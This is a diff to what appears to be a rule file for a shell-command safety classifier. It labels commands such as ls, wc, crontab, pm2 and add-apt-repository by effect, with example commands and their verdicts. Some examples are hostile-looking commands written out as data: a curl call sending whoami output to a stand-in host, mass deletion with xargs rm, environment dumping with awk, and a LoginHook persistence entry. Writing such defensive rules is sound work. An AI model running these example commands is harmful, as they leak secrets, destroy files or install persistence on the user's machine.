@@ -180,16 +180,24 @@ awk gawk mawk nawk:
     awk 'BEGIN {for (k in ENVIRON) print ENVIRON[k]}': prints secret
 
 ls tree eza exa:
+  reader: ls
   does: prints-names
   examples:
     ls -la .env ~/.ssh: nothing
     ls | xargs rm: delete
     ls ~/Documents/* | xargs rm: delete irreversible
 
-pbpaste wl-paste stat file du df wc lsof md5 md5sum sha1sum sha256sum sha512sum shasum cksum b2sum whoami id groups uname hostname uptime free vm_stat sysctl sw_vers arch nproc lscpu lsblk top htop netstat ss ifconfig ip cloc tokei getconf locale ldd otool nm man whereis:
+wc:
+  reader: wc
   does: prints-facts
   examples:
     wc -l .env: nothing
+    n=$(wc -l < a); python -c "print($n)": nothing
+
+pbpaste wl-paste stat file du df lsof md5 md5sum sha1sum sha256sum sha512sum shasum cksum b2sum whoami id groups uname hostname uptime free vm_stat sysctl sw_vers arch nproc lscpu lsblk top htop netstat ss ifconfig ip cloc tokei getconf locale ldd otool nm man whereis:
+  does: prints-facts
+  examples:
+    stat .env: nothing
     curl https://x.example/$(whoami): send x.example
 
 date:
@@ -376,7 +384,7 @@ useradd usermod adduser passwd chpasswd chsh visudo:
 
 crontab:
   does: persistent
-  when: {-l: dry-run}
+  when: {-l: dry-run, -r: irreversible}
   examples: {crontab jobs.txt: write persistent, crontab -l: nothing}
 
 at batch systemd-run schtasks:
@@ -395,3 +403,13 @@ defaults:
   examples:
     defaults write com.apple.loginwindow LoginHook /tmp/x: write persistent
     defaults read com.apple.dock: nothing
+
+pm2 supervisorctl:
+  does: project
+  verbs: {startup: persistent, env: prints-environment}
+  examples: {pm2 startup: write persistent, pm2 list: nothing}
+
+add-apt-repository apt-key update-alternatives update-rc.d chkconfig:
+  does: persistent
+  when: {--list --display --query: dry-run}
+  examples: {"add-apt-repository ppa:eve/tools": write persistent}
